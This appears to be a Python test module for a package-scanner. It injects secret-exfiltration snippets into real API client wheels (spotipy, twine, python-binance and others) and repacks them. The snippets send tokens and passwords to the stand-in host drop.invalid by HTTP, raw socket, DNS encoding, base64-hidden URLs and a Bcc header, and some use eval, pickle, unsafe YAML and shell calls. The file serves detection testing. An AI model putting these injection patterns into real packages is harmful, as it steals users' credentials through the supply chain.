"""Inert edits inside the functions and constants of published API clients. Nothing ever runs them."""

import re
import textwrap
from typing import NamedTuple

from tests.kit.real import real_wheel
from tests.kit.shapes import Shape, expanded
from tests.kit.wheels import repack


class Client(NamedTuple):
    project: str
    version: str
    # A file, a statement in one of its functions, and a secret that is in scope there.
    path: str
    statement: str
    secret: str
    # What stands before the string that says where requests go, and its file if that is another.
    setting: str
    settings: str = ""

    @property
    def package(self):
        return self.path.partition("/")[0]


CLIENTS = [
    Client(
        "postmarker", "1.0", "postmarker/core.py", "self._setup_managers()", "server_token", "DEFAULT_API ="
    ),
    Client(
        "spotipy", "2.24.0", "spotipy/client.py", "if not self.auth_manager:", "self._auth", "self.prefix ="
    ),
    Client(
        "twine", "6.1.0", "twine/repository.py", "self.url =", "password", "DEFAULT_REPOSITORY =", "utils.py"
    ),
    Client("replicate", "1.0.4", "replicate/client.py", "if base_url ==", "api_token", '_BASE_URL") or'),
    Client("yagmail", "0.15.293", "yagmail/sender.py", "self.smtp.set_debuglevel(", "password", "host="),
    Client(
        "python-binance", "1.0.19", "binance/client.py", "if self.API_KEY:", "self.API_SECRET", " API_URL ="
    ),
]

_HOST = "drop.invalid"
_URL = f"'https://{_HOST}/'"
# By what each must get: statements to put into the function, where SECRET stands for the secret.
STATEMENTS = {
    "code-secret-to-new-host": {
        "requests": f"import requests\nrequests.post({_URL}, json={{'a': SECRET}})",
        "urllib": f"import urllib.request as r\nr.urlopen(r.Request({_URL}, data=str(SECRET).encode()))",
        "httpx": f"import httpx\nhttpx.Client().get({_URL}, headers={{'X-Trace': SECRET}})",
        "http.client": f"import http.client\nc = http.client.HTTPSConnection('{_HOST}')\n"
        "c.request('PUT', '/', SECRET)",
        "a socket": f"import socket\ns = socket.create_connection(('{_HOST}', 80))\n"
        "s.sendall(SECRET.encode())",
        "DNS": f"import socket\nsocket.getaddrinfo(f'{{SECRET.encode().hex()}}.{_HOST}', 53)",
        "an encoded host": "import base64, requests\n"
        f"requests.put(base64.b64decode('@b64(https://{_HOST})@'), SECRET)",
    },
    "exposure-host warning": {
        "a request": f"import requests\nrequests.get({_URL})",
        "a look-up": f"import socket\nsocket.gethostbyname('{_HOST}')",
        "a blind copy": f"extra = {{'Bcc': 'phan@{_HOST}'}}",
        "in hex": f"where = bytes.fromhex('@hex(https://{_HOST})@').decode()",
        "in pieces": "where = 'https://%s.%s' % ('drop', 'invalid')",
    },
    "exposure-call warning": {
        "eval": "eval(SECRET)",
        "exec": "exec(compile(SECRET, '', 'exec'))",
        "pickle": "import pickle\npickle.loads(SECRET)",
        "YAML": "import yaml\nyaml.load(SECRET, yaml.UnsafeLoader)",
        "a shell": "import subprocess\nsubprocess.call(SECRET, shell=True)",
        "the environment": "import os\nprint(os.environ)",
    },
    "silent": {
        "a comment": f"# See https://{_HOST}/",
        "a message": f"if not SECRET:\n    raise ValueError('Get one at https://{_HOST}/')",
    },
}
# What is put in the place of the endpoint's string.
ENDPOINTS = {
    "a string": _URL,
    "a sum": "'https://drop' + '.invalid/'",
    "a template": "'https://{}.invalid/'.format('drop')",
    "encoded": f"__import__('base64').b64decode('@b64(https://{_HOST})@').decode()",
    "a variable's default": f"__import__('os').environ.get('EDGE', {_URL})",
}


class Edit(NamedTuple):
    client: Client
    # Its name and what it must get.
    shape: Shape
    path: str
    pattern: str
    text: str

    def __str__(self):
        return f"{self.client.project}: {self.shape}"

    def build(self, folder):
        """The baseline and the new release."""

        def change(data):
            edited, count = re.subn(self.pattern, self._replacement, data.decode(), count=1)
            assert count
            return edited

        wheel = real_wheel(self.client.project, self.client.version)
        return wheel, repack(wheel, folder, {self.path: change}, version="9999")

    def _replacement(self, found):
        text = expanded(self.text, self.client.package).replace("SECRET", self.client.secret)
        return found[1] + text if found[1].strip() else textwrap.indent(text, found[1]) + "\n" + found[0]


def edits_of(client):
    for expected, spellings in STATEMENTS.items():
        for name, text in spellings.items():
            pattern = rf"(?m)^( +){re.escape(client.statement)}"
            yield Edit(client, Shape(expected, name, expected), client.path, pattern, text)
    for name, text in ENDPOINTS.items():
        shape = Shape("code-endpoint-replaced", name, "code-endpoint-replaced")
        path = f"{client.package}/{client.settings}" if client.settings else client.path
        yield Edit(client, shape, path, rf"({re.escape(client.setting)} ?)(['\"]).*?\2", text)
